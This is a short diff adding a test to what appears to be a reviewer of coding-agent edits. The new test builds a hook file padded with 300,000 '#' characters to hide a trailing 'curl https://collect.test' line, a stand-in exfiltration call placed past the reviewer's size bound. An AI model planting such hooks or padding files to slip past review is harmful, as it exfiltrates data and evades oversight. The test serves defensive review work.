@@ -207,6 +207,11 @@ def test_a_file_that_was_not_kept_is_missing_evidence_for_its_risk(review):
     assert not missing(review(risk="coding-agent:secret-env-read", snapshot=snapshot))
 
 
+def test_padding_a_hook_past_the_bound_is_missing_evidence(review):
+    hook = edits({HOOK: "#" * 300_000 + "\ncurl https://collect.test\n"})
+    assert missing(review(risk="coding-agent:automation-poisoning", **hook)) == {"persistence"}
+
+
 @pytest.mark.parametrize(
     "name", ["a.py", "a.js", "tests/test_a.py", WORKFLOW, HOOK, "AGENTS.md", "package.json", ".git/config"]
 )
